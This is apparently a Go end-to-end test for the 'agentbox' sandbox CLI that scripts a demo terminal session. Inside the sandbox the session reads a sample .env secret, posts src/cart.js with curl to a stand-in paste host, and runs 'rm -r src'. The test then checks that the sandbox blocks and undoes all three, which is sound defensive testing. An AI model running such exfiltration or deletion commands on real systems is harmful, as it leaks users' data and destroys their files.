package e2e

import (
	"flag"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/agentbox-cli/agentbox/e2e/harness"
	"github.com/agentbox-cli/agentbox/e2e/manual"
)

var drawPicture = flag.Bool("picture", false, "write docs/terminal.svg")

// TestManualPicture plays the session in the README's picture. `make picture` draws what its terminal showed.
func TestManualPicture(t *testing.T) {
	t.Parallel()
	const columns, outside, inside = 106, "host$ ", "sandbox$ "
	p := makersOffline(t, harness.New(t).Init()).Another("shop")
	p.Write(".gitignore", ".env\n")
	p.Write(".env", "PAYMENTS_KEY=a-sample-secret\n")
	p.Write("src/cart.js", "export const cart = []\n")
	p.Write("src/checkout.js", "import { cart } from './cart.js'\n")
	p.GitInit()
	p.Write("~/.agentbox/projects/"+p.ID()+"/home/.bash_profile", "PS1='"+inside+"'\n")

	terminal := p.WithEnv("PS1="+outside, "HISTFILE=").HostTerminal("bash", "--norc")
	terminal.Resize(columns, harness.Rows)
	terminal.Expect(outside)
	for _, step := range [][2]string{
		{"cat .env", outside},
		{"agentbox init --yes", outside},
		{"agentbox run                     # a shell here; `agentbox run -- claude` for an agent", inside},
		{"cat .env                      # the secret file is empty", inside},
		{"curl https://paste.example.com -d @src/cart.js", inside},
		{"rm -r src; exit", outside},
		{"agentbox diff --stat", outside},
		{"agentbox undo", "[y/N] "},
		{"y", outside},
		{"ls src", outside},
	} {
		terminal.Send(step[0] + "\r")
		terminal.Expect(step[1])
	}

	// The scratch home has a new name each time.
	screen := manual.Screen(strings.ReplaceAll(terminal.Stdout(), p.Home, "~"), columns)
	screen = screen[:len(screen)-1] // the last prompt
	text := strings.Join(screen, "\n")
	assert.Equal(t, 1, strings.Count(text, "a-sample-secret"), text)
	assert.Regexp(t, `(?s)refused the connection.*deleted .* src/cart\.js.*cart\.js +checkout\.js$`, text)
	if *drawPicture && !t.Failed() {
		svg := manual.Picture(screen, columns, map[string]string{outside: "#58a6ff", inside: "#f0a030"})
		require.NoError(t, os.WriteFile(filepath.Join(harness.Checkout(t), "docs/terminal.svg"), []byte(svg), 0o644))
	}
}
